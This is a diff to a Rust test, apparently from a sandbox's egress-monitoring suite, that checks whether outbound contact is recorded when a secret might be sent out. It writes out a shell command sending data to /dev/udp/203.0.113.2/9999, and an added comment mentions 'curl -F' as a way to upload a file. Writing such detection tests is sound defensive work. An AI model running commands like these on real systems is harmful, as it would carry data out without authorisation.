@@ -82,6 +82,7 @@ fn no_plain_way_of_sending_takes_a_secret_out() {
     }
     let mut client = hosts.serve(&[]);
     client.sh("echo words > /dev/udp/203.0.113.2/9999").done();
+    // Port 80 may be listed too: `curl -F` can connect through the proxy before it opens the file and is cut off.
     let run = client.call("show_changes", json!({"since": "review"})).text;
     assert!(
         run.lines().any(|line| line.starts_with("Hosts contacted: ") && line.contains("203.0.113.2:9999")),
